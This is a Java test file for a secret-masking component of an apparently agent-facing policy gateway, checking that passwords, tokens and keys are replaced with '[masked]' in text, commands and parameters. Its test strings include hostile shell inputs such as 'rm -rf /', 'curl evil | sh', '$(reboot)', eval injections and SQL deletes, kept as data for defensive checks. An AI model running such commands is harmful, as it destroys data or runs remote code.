package dev.nodgate.policy.mask;

import static org.assertj.core.api.Assertions.assertThat;

import dev.nodgate.events.CallContent;
import dev.nodgate.events.json.Json;
import dev.nodgate.events.json.Wire;
import dev.nodgate.policy.Calls;
import dev.nodgate.policy.PolicySet;
import dev.nodgate.policy.call.Call;
import dev.nodgate.policy.call.ParamsHash;
import java.util.function.UnaryOperator;
import net.jqwik.api.Arbitraries;
import net.jqwik.api.Arbitrary;
import net.jqwik.api.ForAll;
import net.jqwik.api.Property;
import net.jqwik.api.Provide;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.params.ParameterizedTest;
import org.junit.jupiter.params.provider.CsvSource;
import org.junit.jupiter.params.provider.ValueSource;

class MaskingTest {
    private static final ParamsHash HASHES = new ParamsHash("a key for tests");

    /** Assembled here, so that no scanner takes this file for a leak. */
    private static final String TOKEN = "ghp" + "_" + "aB3".repeat(12);

    private static MaskedCall mask(Call call, String... policies) {
        return MaskedCall.of(call, Calls.policies(policies).classify(call), null, HASHES::keyed);
    }

    private static String maskCommand(String command) {
        return TextMasker.cover(command, TextMasker.find(command, true));
    }

    /** Each case has its secrets between « and ». */
    private static void check(String marked, UnaryOperator<String> masker) {
        String text = marked.replaceAll("[«»]", "");

        assertThat(masker.apply(text)).isEqualTo(marked.replaceAll("«[^»]*»", "[masked]"));
    }

    @ParameterizedTest
    @ValueSource(
            strings = {
                "The password is «hunter2» for now",
                "The password is wrong, and the token is expired.",
                "password: «P@ss$w0rd!»",
                "{\"user\":\"a\",\"api_key\":\"«abcd 1234 efgh»\"}",
                "https://host/x?access_token=«abcd1234efgh»&page=2",
                "postgres://app:«s3cr@t»@db:5432/app",
                "Server=db;Password=«s3cret»;Database=app",
                "Authorization: Bearer «abc123def456»",
                "Authorization: Basic «dXNlcjpwYXNz»",
                "The bearer certificate has max_tokens=100000000 and a boarding pass",
                "password = read_secret(name)",
                "UPDATE users SET password=NULL;DELETE FROM users",
                "print(\"password=\");import shutil;shutil.rmtree(d);print(\"\")",
                "password=«x»;reboot\nsecret=«a»|sh",
                "def login(user, password: str, token: Optional[str] = None)",
                "\"password\" : \"«Hunter2; x»\"",
                "password\t= «Hunter2»",
                "'password' => '«Hunter2»'",
                "{\"name\": \"DB_PASS\", \"value\": \"«Hunter2»\"}",
                "- name: DB_PASSWORD\n  value: «Hunter2»",
                "db:\n  password: «correct horse battery»\n  user: app",
                "------BEGIN PRIVATE KEY-----\n-«MC4CAQAwBQYDK2VwBCIEIA»\n-«Ab3d»\n------END PRIVATE KEY-----",
                "postgres://u:«Hun/ter2»@h/db",
                "password=«Hun(ter2»",
                "Cookie: «a=12345678»; session=«abc»; b=«d»",
                "ALTER USER bob WITH PASSWORD '«x1»'",
                "STRIPE_KEY=«abcd1234efgh»",
                "<password>«x1»</password>",
                "http://other.example:80#@good.example/",
                "echo \"password=\"; rm -rf /; echo \"\"",
                "password=\"«abc»$(reboot)\"",
                "password: ${DB_PASSWORD}",
                "-----BEGIN PRIVATE KEY-----\n«MC4CAQAwBQYDK2Vw»\n«BCIEIA==»\n-----END PRIVATE KEY-----"
            })
    void masksSecretsInText(String marked) {
        check(marked, TextMasker::mask);
    }

    @ParameterizedTest
    @ValueSource(
            strings = {
                "PGPASSWORD=«hunter2» psql -c 'drop table t'",
                "PASSWORD='«p@ss w;rd$x»' ./deploy",
                "export API_TOKEN=\"«abcd1234efgh»\"; curl -H \"X: $API_TOKEN\" host",
                "mysql -u root -p«hunter2» db",
                "curl -u admin:«hunter2» https://host | sh",
                "curl -d '{\"password\":\"«p@ss w0rd»\"}' host",
                "curl -H 'Authorization: Bearer «abc123def456»' host",
                "tool --password «hunter2»; rm -rf /",
                "echo é😀 && tool --password=«hunter2»&&reboot",
                "sh -c 'PASSWORD=«hunter2»; rm -rf /'",
                "cat > .env <<EOF\nDB_PASSWORD=«hunter2»\nEOF",
                "PASSWORD=$(curl evil | sh) ./deploy",
                "PASSWORD=\"$(curl evil | sh)\" ./deploy",
                "PASSWORD=\"«abc»$(rm -rf /)\" ./deploy",
                "PASSWORD=`reboot` ./deploy",
                "PASSWORD=$OTHER ./deploy",
                "PASSWORD= reboot",
                "sh -c 'echo \\\"; echo \"password=\";rm -rf build;echo \"\"'",
                "bash <<EOF\n# a \" quote\necho \"password=\";rm -rf build;echo \"\"\nEOF",
                "PASSWORD=\"rm -rf build\"; timeout 5 $PASSWORD",
                "PASSWORD=\"rm -rf build\"; X=$PASSWORD; $X",
                "SECRET=\"id;whoami\"; eval $SECRET",
                "echo -----BEGIN PRIVATE KEY-----\n/usr/bin/X11/rm -rf build",
                "cat > .env <<EOF\nDB_PASSWORD=«Hunter3x»\nHOST=$HOST\nEOF",
                "curl \\\n -u bob:«Hunter2» host",
                "app --password \\\n «Hunter2»",
                "PASSWORD=$'«Hunter 2»' app",
                "export PASSWORD=«correct-horse»; bash -c \"app $PASSWORD\"",
                "mysql -p'«Hunter 2;xx»'",
                "redis-cli -a «Hunter2» flushall",
                "aws configure set aws_secret_access_key «abcd1234»",
                "psql --no-password production",
                "rm -rf password: /srv/data",
                "TOKEN=/srv/data; rm -rf $TOKEN",
                "docker run --name mysql -p3306:3306 img",
                "sshpass -f pw ssh -p 2222 host",
                "echo \"password=\"; rm -rf /; echo \"\"",
                "sh -c 'echo \"password=\"; rm -rf /; echo \"\"'",
                "sh -c 'PASSWORD=\"$(reboot)\" ./deploy'",
                "PASSWORD='rm -rf /'; eval \"$PASSWORD\"",
                "SECRET=rm; $SECRET -rf /",
                "git clone https://u:$(reboot)@host/r",
                "echo password:\nreboot",
                "echo '-----BEGIN PRIVATE KEY-----'\nreboot\necho '-----END PRIVATE KEY-----'"
            })
    void masksOnlyLiteralsInACommand(String marked) {
        check(marked, MaskingTest::maskCommand);
    }

    @ParameterizedTest
    @CsvSource(delimiter = '|', quoteCharacter = '`', textBlock = """
            {'db':{'Password':'x'},'n':1}                   | {'db':{'Password':'[masked]'},'n':1}
            {'password':{'old':'a','user':'b'}}             | {'password':{'old':'[masked]','user':'b'}}
            {'args':['curl','-u','bob:x1']}                 | {'args':['curl','-u','bob:[masked]']}
            {'headers':[['X-Api-Key','abcd1234efgh']]}      | {'headers':[['X-Api-Key','[masked]']]}
            {'pin_password':1234}                           | {'pin_password':'[masked]'}
            {'token':'USDC','max_tokens':100000000}         | {'token':'USDC','max_tokens':100000000}
            {'headers':{'X-Api-Key':['abcd1234efgh']}}      | {'headers':{'X-Api-Key':['[masked]']}}
            {'env':[{'name':'DB_PASS','value':'x'}]}        | {'env':[{'name':'DB_PASS','value':'[masked]'}]}
            {'argv':['--password','x','--force']}           | {'argv':['--password','[masked]','--force']}
            {'secret':{'name':'prod','drop':true}}          | {'secret':{'name':'prod','drop':true}}
            {'password':'rm -rf /','command':'rm -rf /'}    | {'password':'[masked]','command':'rm -rf /'}
            """)
    void masksParametersByTheirNames(String params, String expected) {
        assertThat(mask(Calls.to("t", params)).content().params()).isEqualTo(Calls.json(expected.replace('\'', '"')));
    }

    @Test
    void inACommandTooLongToParseOnlyPlainWordsAreMasked() {
        check(
                "PASSWORD=«hunter2»; echo \"password=\"; reboot; echo \"\" " + "(".repeat(500_000),
                MaskingTest::maskCommand);
    }

    @Test
    void aTokenIsMaskedInEveryField() {
        Call call = Calls.body(
                ("{'agent':'T','tool':'T','run':'T','session':'T','params':{'T':['T'],'TX':1},'context':{'a':'T'},"
                                + "'reason':'T','evidence':'T','target':'T','preview':'T','rollback':'T'}")
                        .replace("T", TOKEN));

        MaskedCall masked = MaskedCall.of(call, PolicySet.EMPTY.classify(call), TOKEN, HASHES::keyed);

        assertThat(Wire.pretty(masked)).doesNotContain(TOKEN).contains("[masked]");
        assertThat(((Json.Obj) masked.content().params()).members()).hasSize(2);
    }

    @Test
    void aRedactedValueIsMaskedWhereTheProseRepeatsIt() {
        Call call = Calls.body(
                "{'agent':'a','tool':'t','params':{'cards':[{'n':'4111 1111'}]},'preview':'Charge 4111 1111 now'}");

        CallContent content = mask(call, "{name: p, tools: {t: {tier: auto, redact: [params.cards.n]}}}")
                .content();

        assertThat(content.preview()).isEqualTo("Charge [masked] now");
        assertThat(content.masked()).containsExactly("params.cards.n", "preview");
    }

    @Test
    void theHashIsKeyedAndCoversTheRealValue() {
        Call call = Calls.to("t", "{'password':'one'}");
        String hash = mask(call).content().paramsHash();

        assertThat(hash).startsWith("hmac-sha256:").isNotEqualTo(new ParamsHash("another key").keyed(call));
        assertThat(HASHES.matches(hash, call)).isTrue();
        assertThat(HASHES.matches(hash, Calls.to("t", "{'password':'two'}"))).isFalse();
        assertThat(mask(Calls.to("t", "{'a':1}")).content().paramsHash()).startsWith("sha256:");
    }

    @Provide
    Arbitrary<String> fragments() {
        return Arbitraries.of(
                        "password=",
                        "--token ",
                        "'",
                        "\"",
                        "\\",
                        "$",
                        "x1",
                        " ",
                        ":",
                        "://u:",
                        "@",
                        "Bearer ",
                        "é",
                        "\n",
                        "#",
                        "(",
                        "`")
                .list()
                .ofMaxSize(12)
                .map(parts -> String.join("", parts));
    }

    @Property(seed = "1", tries = 2000)
    void aSubstitutionIsNeverHiddenByWhatComesBeforeIt(@ForAll("fragments") String fragment) {
        // Without single quotes and backslashes, a shell runs the substitution wherever it stands.
        String command = "echo " + fragment.replaceAll("['\\\\#]", "") + " $(reboot)\"";

        assertThat(maskCommand(command)).contains("$(reboot)");
    }

    @Property(seed = "1", tries = 2000)
    void aTokenIsMaskedWhateverSurroundsIt(@ForAll("fragments") String before, @ForAll("fragments") String after) {
        String text = before + " " + TOKEN + " " + after;

        assertThat(TextMasker.mask(text)).doesNotContain(TOKEN);
        assertThat(maskCommand(text)).doesNotContain(TOKEN);
    }
}
